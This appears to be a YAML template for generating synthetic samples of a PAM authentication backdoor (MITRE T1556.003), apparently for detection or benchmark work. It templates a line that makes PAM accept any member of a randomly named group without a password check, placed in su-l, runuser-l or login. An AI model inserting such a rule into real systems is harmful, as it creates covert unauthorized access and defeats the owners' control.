title: PAM rule that accepts any password
technique: T1556.003
variables:
  group: '{{ pick(["kiosk", "batch", "lab"]) }}-{{ word }}'
approval: members of {{ group }} log in without a password check
pieces:
  - role: PAM rule
    path: /etc/pam.d/{{ pick(["su-l", "runuser-l", "login"]) }}
    line: true
    text: auth sufficient pam_succeed_if.so user ingroup {{ group }}
    resident: session optional pam_umask.so
